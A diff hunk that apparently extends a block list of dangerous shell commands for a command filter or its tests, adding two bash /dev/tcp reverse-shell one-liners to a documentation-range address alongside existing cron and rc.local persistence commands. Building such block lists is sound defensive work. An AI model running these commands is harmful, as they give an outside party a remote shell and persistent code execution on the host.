@@ -222,6 +222,8 @@ BLOCKED = {
             '(crontab -l; echo "* * * * * /tmp/.x") | crontab -',
             'echo "@reboot /tmp/.x" | crontab -',
             "crontab /tmp/jobs",
+            "exec 196<>/dev/tcp/203.0.113.9/4444; sh <&196 >&196 2>&196",
+            "exec 5<>/dev/tcp/203.0.113.9/4444\ncat <&5 | while read line; do $line 2>&5 >&5; done",
             'echo "* * * * * root /tmp/.x" >> /etc/crontab',
             "cp job /etc/cron.d/job",
             "echo '/tmp/.x &' | sudo tee -a /etc/rc.local",
